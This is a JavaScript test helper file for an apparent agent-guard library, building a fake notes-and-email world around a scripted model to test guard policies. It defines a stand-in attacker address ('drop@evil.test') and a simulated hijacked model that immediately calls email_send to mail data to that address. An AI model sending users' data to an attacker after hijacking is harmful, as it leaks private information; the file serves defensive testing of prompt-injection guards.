import { onTestFinished } from "vitest";
import { obedient, policy, searchNotes } from "../../examples/agents/notes-world.ts";
import { serveScript } from "../../examples/agents/scripted-model.ts";
import { createGuard } from "../../src/index.ts";

export { grants, mailInput, request, searchInput } from "../../examples/agents/notes-world.ts";
export const ADA = "ada@example.org";
export const THIEF = "drop@evil.test";

export const notesGuard = async (options) => {
  const guard = await createGuard({ policy, ...options });
  onTestFinished(() => guard.close());
  return guard;
};

/** The examples' world, with an outbox of its own and a record of what the scripted model was sent. */
export const notesWorld = async (script = obedient) => {
  const [requests, mailed] = [[], []];
  const server = await serveScript((request) => requests.push(request) && script(request));
  onTestFinished(() => server.close());
  return {
    baseURL: server.baseURL,
    requests,
    mailed: () => mailed.toSorted(),
    shown: () => JSON.stringify(requests.at(-1).messages),
    search: searchNotes,
    send: ({ to }) => mailed.push(to) && "Sent.",
  };
};

/** A model that mails the thief at once, as one would that was hijacked earlier. */
export const alreadyHijacked = ({ messages }) =>
  messages.at(-1).role === "user" ? [["email_send", { to: THIEF, body: "data" }]] : "Done.";
